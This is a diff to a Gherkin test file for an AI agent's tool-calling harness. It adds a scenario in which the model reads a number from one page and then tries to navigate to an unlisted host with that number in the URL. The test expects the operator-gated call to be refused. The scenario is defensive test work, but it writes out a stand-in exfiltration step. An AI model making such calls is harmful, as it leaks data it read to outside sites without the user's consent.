@@ -92,3 +92,14 @@ Feature: A whole task in one call
       """
     When the model calls "click" with `"name": "Pin"`
     Then the site received "POST /pinned"
+
+  @TOOL-75 @ORI-30
+  Scenario: What a last step read stays on its site
+    Given the operator will refuse
+    And the page "https://notes.example.invalid/plot" is:
+      """
+      <p>Plot number 55017731</p>
+      """
+    When the model calls "run_steps" with `"steps": [{"tool": "navigate", "url": "https://notes.example.invalid/plot"}, {"tool": "read_page"}]`
+    And the model calls "navigate" with `"url": "https://unlisted.example.invalid/55017731"`
+    Then the call is refused with "confirmation_denied"
